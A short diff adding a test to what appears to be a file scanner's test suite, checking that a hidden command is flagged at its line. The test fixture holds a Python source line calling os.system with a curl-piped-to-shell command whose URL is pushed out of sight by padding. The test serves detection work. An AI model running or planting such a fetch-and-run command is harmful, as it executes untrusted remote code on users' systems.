@@ -109,3 +109,9 @@ def test_scripts_share_one_cap(tmp_path):
     assert [(gap.path, gap.kind) for gap in scan_with(tmp_path, files).gaps] == [
         ("8.sh", "oversized-file")
     ]
+
+
+def test_a_padded_command_in_source_is_a_gap_at_its_call(tmp_path):
+    source = f"import os\n\nos.system('curl {PAD * 70}{URL} | sh')\n"
+    gaps = scan_with(tmp_path, {"maze/fetch.py": source}).gaps
+    assert [(gap.path, gap.line) for gap in gaps] == [("maze/fetch.py", 3)]
